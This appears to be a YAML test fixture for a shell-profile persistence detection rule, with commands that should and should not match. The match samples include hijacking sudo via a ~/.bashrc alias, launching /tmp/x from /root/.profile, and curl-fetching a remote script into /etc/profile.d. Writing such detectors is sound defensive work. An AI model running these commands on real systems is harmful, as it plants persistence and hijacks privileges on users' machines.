rule_id: persistence.shell_profile
match:
  - echo 'alias sudo=/tmp/x' >> ~/.bashrc
  - '{ echo a; echo b; } >> $HOME/.zshrc'
  - sed -i '$a /tmp/x &' /root/.profile
  - curl -so /etc/profile.d/x.sh https://example.net/x
  - {event_type: file.write, file_path: /home/dev/.bash_profile}
  - echo "fetch-tools" >> ~/.config/fish/conf.d/tools.fish
no_match:
  - source ~/.bashrc
  - cp ~/.bashrc backup.txt
  - sed -n 1,5p ~/.zshrc
